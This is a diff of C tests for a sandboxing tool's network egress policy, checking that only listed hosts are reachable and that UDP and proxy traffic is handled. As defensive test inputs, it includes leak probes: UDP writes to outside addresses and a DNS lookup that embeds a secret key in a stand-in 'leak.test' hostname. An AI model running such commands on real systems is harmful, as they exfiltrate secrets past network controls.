@@ -9,7 +9,7 @@ static const char *get(const char *tool, const char *urls) {
 }
 
 Test(network, unmodified_programs_reach_listed_hosts_and_nothing_leaks_about_others) {
-    shell_declare("t", "{network: [api.test, 'six.test:8080', '127.0.0.1:8081', "
+    shell_declare("t", "sandbox: {network: [api.test, 'six.test:8080', '127.0.0.1:8081', "
                        "'[2001:db8::/64]:80', 'other.test:7000'], read: $SITE/world}");
     site_write("world/files/repository/HEAD", "ref: refs/heads/main\n");
     site_write("world/files/repository/info/refs",
@@ -40,10 +40,13 @@ Test(network, unmodified_programs_reach_listed_hosts_and_nothing_leaks_about_oth
     const char *others = "leak.evil.test api.test:8080 api.test:9 203.0.113.10 127.0.0.1:8080 "
                          "[2001:db8:1::5] [2001:db8::5]:9";
     assert_lacks(get("t", others), "hello");
-    shell_run("t", "echo leak >/dev/udp/127.0.0.1/53; echo leak >/dev/udp/203.0.113.10/53");
+    shell_run("t", "echo leak >/dev/udp/127.0.0.1/53; echo leak >/dev/udp/203.0.113.10/53\n"
+                   "echo >/dev/udp/api.test/443; echo >/dev/udp/2001:db8::5/123");
     assert_lacks(world_journal(), "asked for");
     const char *records = connections_of("t");
     assert_contains(records, "success api.test:443 1");
+    assert_contains(records, "refused api.test:443 1 that was UDP");
+    assert_contains(records, "refused [2001:db8::5]:123 1 that was UDP");
     assert_contains(records, "refused leak.evil.test 1 it is not listed");
     const char *const refused[] = { "api.test:8080",  "api.test:9",         "203.0.113.10:80",
                                     "127.0.0.1:8080", "[2001:db8:1::5]:80", "[2001:db8::5]:9" };
@@ -61,11 +64,12 @@ Test(network, unmodified_programs_reach_listed_hosts_and_nothing_leaks_about_oth
 }
 
 Test(network, wildcards_stay_public_and_the_gateway_is_reached_only_by_its_exact_address) {
-    shell_declare("wild", "{network: ['*.wild.test:80']}");
-    shell_declare("inner", "{network: ['*.wild.test:80', '10.1.0.0/16:80']}");
-    shell_declare("any", "{network: any}");
-    shell_declare("near", "{network: ['127.0.0.0/8:*', 'db.test:9100', 'localhost:9100']}");
-    shell_declare("exact", "{network: '127.0.0.1:9100'}");
+    shell_declare("wild", "sandbox: {network: ['*.wild.test:80']}");
+    shell_declare("inner", "sandbox: {network: ['*.wild.test:80', '10.1.0.0/16:80']}");
+    shell_declare("any", "sandbox: {network: any}");
+    shell_declare("near",
+                  "sandbox: {network: ['127.0.0.0/8:*', 'db.test:9100', 'localhost:9100']}");
+    shell_declare("exact", "sandbox: {network: '127.0.0.1:9100'}");
     world_start("");
     cr_assert_str_eq(get("wild", "a.wild.test {inner,rebound,self}.wild.test wild.test"),
                      "hello from a.wild.test\nno inner.wild.test\nno rebound.wild.test\n"
@@ -97,9 +101,8 @@ Test(network, wildcards_stay_public_and_the_gateway_is_reached_only_by_its_exact
 }
 
 Test(network, a_shared_address_serves_only_listed_sites_and_floods_are_counted) {
-    shell_declare(
-        "t",
-        "{network: [api.test, files.test, 'other.test:7000'], env: {KEY: '${file:$SITE/key}'}}");
+    shell_declare("t", "sandbox: {network: [api.test, files.test, 'other.test:7000'], env: {KEY: "
+                       "'${file:$SITE/key}'}}");
     site_write("key", "Hush1234");
     world_start("");
     shell_run("t", "getent hosts $KEY.leak.test");
@@ -133,8 +136,8 @@ Test(network, a_shared_address_serves_only_listed_sites_and_floods_are_counted) 
 }
 
 Test(network, a_company_proxy_carries_what_the_policy_allows) {
-    shell_declare("t", "{network: ['*.wild.test', 'only-outside.test', 'forbidden.test', "
-                       "direct.test, 'localhost:8080']}");
+    shell_declare("t", "sandbox: {network: ['*.wild.test', 'only-outside.test', 'forbidden.test', "
+                       "direct.test, 'localhost:8080', '*.internal']}");
     world_start("egress: {proxy: 'http://ada:p%40ss@proxy.test:3128', no_proxy: [direct.test]}");
     cr_assert_str_eq(
         get("t", "a.wild.test only-outside.test direct.test localhost:8080 "
@@ -145,6 +148,9 @@ Test(network, a_company_proxy_carries_what_the_policy_allows) {
     assert_lacks(world_journal(), "proxy direct");
     assert_lacks(world_journal(), "proxy localhost");
     assert_lacks(world_journal(), "proxy inner");
+    cr_assert_str_eq(get("t", "outside.wild.test db.internal"),
+                     "hello from outside.wild.test\nno db.internal\n");
+    assert_contains(connections_of("t"), "no public name; `network: [\"db.internal:80\"]`");
     cr_assert_str_eq(
         get("t", "forbidden.test/echo"),
         "you sent forbidden.test http://forbidden.test/echo []  NoneBasic ************\n");
@@ -161,7 +167,7 @@ Test(network, a_dry_run_sends_nothing_but_hooks_notices_and_servers_have_network
                 "#!/bin/bash\ncurl -s files.test/server >&2\ncat >/dev/null\n");
     site_declare("server", "type: mcp\ntransport: stdio\ncommand: ./server/main.sh\n"
                            "sandbox: {network: files.test}");
-    shell_declare("t", "{network: 'other.test:7000'}");
+    shell_declare("t", "sandbox: {network: 'other.test:7000'}");
     world_start("approval: {notify: {command: [curl, -s, six.test/notice], "
                 "sandbox: {network: six.test}}}");
     cr_assert(json_is_false(at(TOOLGATE("tool", "show", "t", "--json").json, "read_only")));
